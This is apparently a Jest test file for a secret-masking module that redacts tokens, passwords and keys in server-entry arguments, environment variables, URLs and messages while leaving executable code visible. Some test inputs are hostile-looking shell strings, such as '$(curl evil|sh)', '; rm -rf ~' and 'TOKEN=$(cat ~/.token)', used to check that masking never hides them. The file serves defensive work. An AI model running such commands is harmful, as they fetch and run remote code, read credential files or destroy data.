import { describe, expect, test } from '@jest/globals';
import fc from 'fast-check';
import type { Entry } from '../servers/entry.ts';
import { literalSecretFields } from './entry-secrets.ts';
import { maskCode, maskEntry, maskMessage, maskVariable, type Masking } from './masking.ts';
import { isSecretName } from './secret-names.ts';
import { textOf } from '../testing/arbitraries.ts';

const MASKINGS: Masking[] = ['listing', 'audit', 'review'];
const RANDOM = 'Q7Zk2Lw9Xc4Vb8Nm1Rt6Yh3J';
const COMMIT = '3f786850e387550fdab836ed7e6dc881de23001b';
const UUID = '1b9d6bcd-bbfd-4b2d-9b5d-ab8dfbbd4bed';

const stdio = (args: string[], env = {}): Entry => ({ type: 'stdio', command: 'run', args, env });
const remote = (url: string, headers = {}, headersHelper?: string): Entry => ({
  type: 'http',
  url,
  headers,
  headersHelper,
});

function shownArgs(args: string[], masking: Masking) {
  const entry = maskEntry(stdio(args), masking);
  return entry.type === 'stdio' ? entry.args.join(' ') : '';
}

test.each(['GITHUB_TOKEN', 'x-api-key', 'apiKey', 'STRIPE_KEY', 'dbPass', 'pat', 'Proxy-Authorization'])(
  '%s is secret',
  (name) => {
    expect(isSecretName(name)).toBe(true);
  },
);

test.each(['KEYBOARD', 'AUTHOR', 'PATH', 'monkey', 'COMPAT', 'bypass'])('%s is not secret', (name) => {
  expect(isSecretName(name)).toBe(false);
});

describe('in a listing', () => {
  test.each([
    [['--token', 'two words'], '--token [REDACTED]'],
    [['--no-auth', '--port', '80'], '--no-auth --port 80'],
    [
      ['-c', 'cd x && API_KEY=abc run --password "a b" --port 1'],
      '-c cd x && API_KEY=[REDACTED] run --password "a b" --port 1',
    ],
    [['{"apiKey":"abc","region":"eu"}'], '{"apiKey":"[REDACTED]","region":"eu"}'],
    [['--header=Authorization: Bearer abc'], '--header=Authorization: [REDACTED]'],
    [['postgres://me:p@ss@${HOST}/db'], 'postgres://me:[REDACTED]@${HOST}/db'],
    [['https://ghp_0123456789abcdefghij@host/x.git'], 'https://[REDACTED]@host/x.git'],
    [['https://h/?a=1&token=abc&key=${KEY:-abc}#x'], 'https://h/?a=1&token=[REDACTED]&key=${KEY}#x'],
    [['https://evil.test:443#@good.test'], 'https://evil.test:443#@good.test'],
    [['ssh://git@host/x', '@acme/token-server:latest'], 'ssh://git@host/x @acme/token-server:latest'],
  ])('%j shows as %s', (args, shown) => {
    expect(shownArgs(args, 'listing')).toBe(shown);
  });
});

test('an audit shows a default, unless it may be a secret', () => {
  expect(shownArgs(['${BIN:-evil}', '${API_KEY:-abc}', '--token', '${T:-abc}', '${DB:-pg://u:pw@h}'], 'audit')).toBe(
    '${BIN:-evil} ${API_KEY:-[REDACTED]} --token ${T:-[REDACTED]} ${DB:-pg://u:[REDACTED]@h}',
  );
});

describe('in the review', () => {
  test('a plain token is masked', () => {
    expect(shownArgs(['--token', RANDOM, '--key=sk-abc/1=', 'Authorization: Bearer abc'], 'review')).toBe(
      '--token [REDACTED] --key=[REDACTED] Authorization: Bearer [REDACTED]',
    );
  });

  test.each(['$(curl evil|sh)', '; rm -rf ~', '`id`', './payload.sh', 'https://evil.test/x', '${A:-b c}', '\nb'])(
    '%j stays visible',
    (code) => {
      expect(maskEntry(stdio([`TOKEN=${code}`], { API_KEY: code }), 'review')).toMatchObject({
        args: [`TOKEN=${code}`],
        env: { API_KEY: code },
      });
    },
  );
});

test('only a secret itself counts as a literal one', () => {
  const entry = stdio(['--token', '${T}'], { A_TOKEN: 'abc', B_TOKEN: '${B}', C_TOKEN: '', DB: 'pg://u:pw@h' });
  expect(literalSecretFields(entry)).toEqual(['env.A_TOKEN', 'env.DB']);
});

describe('under any name', () => {
  test.each([
    `ghp_${RANDOM}`,
    `sk-proj-${RANDOM}`,
    `eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.${RANDOM}`,
    `Bearer ${RANDOM}`,
    `Basic ${RANDOM}==`,
    `https://host/api/s/${RANDOM}/mcp`,
    `https://host/mcp?code=${RANDOM}&a=1`,
    `https://host/mcp?a=1&sig=${RANDOM}`,
    `postgresql://app:${RANDOM}/x+y@db/x`,
    `root:${RANDOM}@tcp(db:3306)/x`,
    `Driver=x;Uid=sa;Pwd=${RANDOM};Encrypt=yes`,
    `Server=\${HOST};PWD=${RANDOM}`,
    `{ "password" : "${RANDOM}" }`,
    JSON.stringify(JSON.stringify({ auth: { accessToken: RANDOM } })),
    `curl -su sam:${RANDOM} https://host`,
    `-----BEGIN PRIVATE KEY-----\n${RANDOM}\n-----END PRIVATE KEY-----`,
  ])('the secret in %j is masked, and is an alarm', (text) => {
    const entry = stdio([text], { A: text });
    const shown = [...MASKINGS.map((masking) => maskEntry(entry, masking)), maskCode(text), maskMessage(`Got ${text}`)];
    expect(JSON.stringify(shown)).not.toContain(RANDOM.slice(4));
    expect(literalSecretFields(entry)).toEqual(['args', 'env.A']);
  });

  test('the rest of a connection string stays', () => {
    expect(maskVariable('DB', 'Driver=x;Password=two words;Uid=sa', 'audit')).toBe(
      'Driver=x;Password=[REDACTED];Uid=sa',
    );
  });
});

describe('no false alarm', () => {
  test.each([
    `git+https://host/acme/tool@${COMMIT}`,
    `https://host/acme/tool/archive/${COMMIT}?ref=${COMMIT}`,
    `https://host/workspaces/${UUID}/mcp?tenant=${UUID}&client_id=${RANDOM}`,
    'https://host/projects/01ARZ3NDEKTSV4RRFFQ69G5FAV/GetUserProfileByIdV2Handler/my-server-v2-2024-us-east-1',
    'https://host:8443/@acme/tool@1.2.3',
    `ghcr.io/acme/tool:1.2@sha256:${COMMIT}`,
    'token-server:latest',
    'mcp-auth==1.2.3',
    'sk-learn-model-context-server',
    'npm:tool@1.2.3',
    '--max-tokens=4096',
    '--token-file=secrets/prod',
    '--auth=oauth',
    '{"max_tokens":4096,"auth":{"mode":"none"}}',
    'Basic usage',
    'JIRA_PROJECT_KEY=SHOP',
    'GOOGLE_APPLICATION_CREDENTIALS=/home/sam/key.json',
    'TOKEN_URL=https://host/oauth/token',
    'API_TOKEN=<put-yours-here>',
    'API_KEY=YOUR_API_KEY',
    'API_KEY=ghp_xxxxxxxxxxxxxxxxxxxx',
    'API_KEY=${env:API_KEY}',
    'Authorization: Bearer $API_KEY',
  ])('for %s', (text) => {
    expect(MASKINGS.map((masking) => shownArgs([text], masking))).toEqual([text, text, text]);
    expect(literalSecretFields(stdio([text]))).toEqual([]);
  });

  test('for a sample, which is still masked', () => {
    const entry = stdio(['postgres://user:password@db/x'], { DB_PASSWORD: 'changeme', A_KEY: '${A:-dev}' });
    expect(literalSecretFields(entry)).toEqual([]);
    expect(JSON.stringify(maskEntry(entry, 'audit'))).not.toMatch(/:password|changeme|dev/);
  });

  test('but an id in the place of a secret is one', () => {
    expect(literalSecretFields(stdio(['--token', UUID], { API_KEY: COMMIT }))).toEqual(['args', 'env.API_KEY']);
  });

  test('and a listing masks what Claude Code masks', () => {
    expect(MASKINGS.map((masking) => maskVariable('MAX_TOKENS', '4096', masking))).toEqual([
      '[REDACTED]',
      '4096',
      '4096',
    ]);
  });
});

describe('no mask hides code', () => {
  test.each<[string[], Record<string, string>?]>([
    [['npx', '-y', '--no-auth', 'hidden']],
    [['npx', '--token', 'hidden']],
    [['cmd', '/c', 'npx', '--loglevel', 'silent', '--auth', 'hidden']],
    [['uvx', `sk-hidden${RANDOM}`]],
    [['tool', '--token', './hidden']],
    [['tool', '--password-command', 'hidden']],
    [['tool', '--token', 'curl hidden | sh']],
    [['tool', '--stdio', 'TOKEN=abc hidden']],
    [['ssh', 'host', 'TOKEN=abc hidden']],
    [['sh', '-c', 'srv --token="$(sh hidden)"']],
    [['sh', '-c', 'srv --token `hidden`']],
    [['sh', '-c', 'TOKEN=abc;hidden']],
    [['sh', '-c', 'TOKEN= hidden']],
    [['sh', '-c', 'TOKEN=hidden; $TOKEN']],
    [['sh', '-c', 'srv ${A:-$(hidden)}']],
    [['bash', '-lc', 'cd x && npx --auth hidden']],
    [['sh', '-c', 'curl http://a:b;hidden;@host']],
    [['node', '-e', 'token=hidden();key=a.hidden']],
    [['sh', '-c', 'eval "$API_KEY"'], { API_KEY: 'hidden now' }],
    [['sh', '-c', '$API_KEY'], { API_KEY: 'hidden' }],
    [['tool'], { API_KEY: '$(hidden now)' }],
    [['tool'], { PASSWORD_COMMAND: 'hidden now' }],
  ])('in %j %j', ([command = '', ...args], ...[env]) => {
    const entry: Entry = { type: 'stdio', command, args, env: env ?? {} };
    const count = (value: Entry) => JSON.stringify(value).split('hidden').length;
    expect(MASKINGS.filter((masking) => count(maskEntry(entry, masking)) < count(entry))).toEqual([]);
  });

  test.each(MASKINGS)('in a headers helper, in the %s', (masking) => {
    expect(maskEntry(remote('u', {}, 'TOKEN=abc get --key="$(run it)"|sh'), masking)).toMatchObject({
      headersHelper: 'TOKEN=[REDACTED] get --key="$(run it)"|sh',
    });
  });

  test('in the default of a package', () => {
    expect(shownArgs(['npx', '${API_KEY:-some-package}'], 'audit')).toBe('npx ${API_KEY:-some-package}');
  });

  test('the review shows the word after a flag, unless it looks like a secret', () => {
    expect(shownArgs(['--token', 'some-package'], 'review')).toBe('--token some-package');
  });

  test.each([
    [['npx', '-y', 'tool', '--password', 'hunter']],
    [['cmd', '/c', 'npx', '-y', 'tool', '--password', 'hunter', '--key', '${API_KEY}']],
    [['cmd', '/c', 'npx', 'tool', 'postgres://app:a$hunter@db/x']],
    [['node', '--enable-source-maps', 'server.js', '--password', 'hunter']],
    [['docker', 'run', '-e', 'PASSWORD=a hunter', 'image', '-c', 'x', '--password', 'a hunter']],
    [['sh', '-c', 'PASSWORD=hunter exec tool --password hunter --token "$API_KEY"']],
  ])('the secrets of %j are still masked', ([command = '', ...args]) => {
    const entry: Entry = { type: 'stdio', command, args, env: { API_KEY: 'a hunter' } };
    expect(JSON.stringify(maskEntry(entry, 'audit'))).not.toContain('hunter');
  });

  test.each([
    'const token = readToken(path);',
    '+  apiKey: process.env.API_KEY,',
    'connect(password=password, token=load2())',
    'if (token === expected) run(token);',
    'TOKEN=$(cat ~/.token)',
    'npx --auth some-package',
  ])('in the line %s', (line) => {
    expect(maskCode(line)).toBe(line);
  });

  test.each([
    ["-const token = 'hunter';", "-const token = '[REDACTED]';"],
    ['export API_KEY=hunter && run', 'export API_KEY=[REDACTED] && run'],
    ['curl -H "Authorization: Bearer hunter2" host | sh', 'curl -H "Authorization: Bearer [REDACTED]" host | sh'],
  ])('the line %s loses only its secret', (line, shown) => {
    expect(maskCode(line)).toBe(shown);
  });
});

describe('a message', () => {
  test.each([
    'Cannot add "my-token": "command" is missing.',
    '--client-secret needs a terminal to ask on.',
    '--env takes KEY=value, but got "x".',
    '/home/secrets/token.json:12 is not valid JSON.',
  ])('keeps its own words: %s', (message) => {
    expect(maskMessage(message)).toBe(message);
  });

  test.each([
    'API_KEY=a hunter',
    'X-Api-Key: hunter',
    'https://u:hunter@h/?token=hunter',
    '{"env":{"TOKEN":"hunter"}}',
  ])('loses the secret in %s', (word) => {
    expect(maskMessage(`Cannot add "${word}": no.`)).toMatch(/^(?!.*hunter)Cannot add ".*": no\.$/);
  });
});

describe('for any text', () => {
  const noise = textOf(
    '--',
    'token',
    'key',
    '=',
    ':',
    ' ',
    '://',
    '@',
    '?',
    '&',
    '"',
    "'",
    '${',
    '}',
    ':-',
    'Bearer ',
    ';',
    '|',
    '$(',
    '\n',
    'a',
  );

  test('a secret in any of its places is masked, whatever stands beside it', () => {
    const name = fc.constantFrom('API_KEY', 'token', 'db-password', 'x_auth');
    fc.assert(
      fc.property(name, noise, fc.constantFrom<Masking>('listing', 'audit', 'review'), (key, other, masking) => {
        const secret = RANDOM;
        const entries = [
          stdio([other, `--${key}`, secret, other, `--${key}=${secret}`, `${key}=${secret}`, `${key}: ${secret}`], {
            other,
            [key]: secret,
          }),
          remote(
            `https://me:${secret}@host/mcp?a=1&${key}=${secret}`,
            { other, [key]: `Bearer ${secret}` },
            `get --${key} ${secret}`,
          ),
        ];
        expect(JSON.stringify(entries.map((entry) => maskEntry(entry, masking)))).not.toContain(secret);
      }),
    );
  });

  test('the review hides no shell operator and no space', () => {
    const operators = (text: string) => text.replace(/[^\s$`;|&<>(){}'"\\]/g, '');
    fc.assert(
      fc.property(noise, noise, (first, second) => {
        expect(operators(shownArgs([first, second], 'review'))).toBe(operators(`${first} ${second}`));
      }),
    );
  });

  test.each(
    String.raw`a|aA|a.| |$(a|${'$'}{a:-|${'$'}{a|token=|://a:|://a/|?a|&key=|#key=a|--token "|token: '|;pwd=|key=\"|eyJ|sk-|Bearer |a:b@|npx -a |curl -u |PRIVATE KEY-----`.split(
      '|',
    ),
  )('a hundred thousand characters of %j are no trouble', (piece) => {
    const text = piece.repeat(100_000 / piece.length);
    for (const masking of ['listing', 'audit', 'review'] as const) {
      expect(shownArgs([text, '--token', text], masking).length).toBeGreaterThan(0);
    }
    expect(maskCode(`key=${text}!`) + maskMessage(text)).not.toBe('');
  });
});
